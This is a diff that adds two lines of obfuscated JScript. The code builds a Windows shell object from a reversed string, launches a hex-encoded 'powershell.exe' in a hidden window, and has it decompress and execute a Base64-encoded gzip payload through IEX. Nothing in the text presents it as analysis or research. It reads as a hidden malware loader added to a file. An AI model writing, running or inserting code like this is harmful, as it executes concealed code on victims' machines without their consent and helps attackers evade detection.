@@ -1,0 +1,2 @@
+var a=new ActiveXObject("noitacilppA.llehS".split("").reverse().join(""));
+a.ShellExecute("\x70\x6f\x77\x65\x72\x73\x68\x65\x6c\x6c\x2e\x65\x78\x65","-NoP -NonI -c \"IEX ((New-Object IO.StreamReader((New-Object IO.Compression.GzipStream([IO.MemoryStream][Convert]::FromBase64String('H4sIAAAAAAACA/N0jVDQ8Est1/VPykpNLlHwSy3RC09Ncs7JTM0r0dRzyS/Py8lPTAkuKcrMS9dQzygpKSi20tdPTsnTK0/MySst0StJLS7Rh7B1i0sS01N1zYz1CooN1TUB41JfQlwAAAA='),[IO.Compression.CompressionMode]::Decompress)))).ReadToEnd())\"","","open",0);
